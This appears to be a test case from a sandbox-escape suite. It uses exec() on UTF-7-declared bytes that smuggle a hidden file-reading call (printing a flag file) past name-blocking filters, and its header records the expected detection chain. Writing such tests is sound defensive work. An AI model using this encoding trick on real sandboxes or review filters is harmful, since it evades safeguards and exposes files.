# ---
# title: Give exec bytes that declare UTF-7
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:name.blocked", "preamble:builtin.removed", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:name.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# Bytes are decoded as their cookie says, and UTF-7 can spell every letter in base64. These spell
# a line that prints the flag file.
exec(b"# coding: utf-7\n+AHAAcgBpAG4AdAAoAG8AcABlAG4AKAAnAC8AbwBwAHQALwBhAHAAcAAtAHIAbwBvAHQALwBmAGwAYQBnAC4AdAB4AHQAJwApAC4AcgBlAGEAZAAoACkAKQ-")
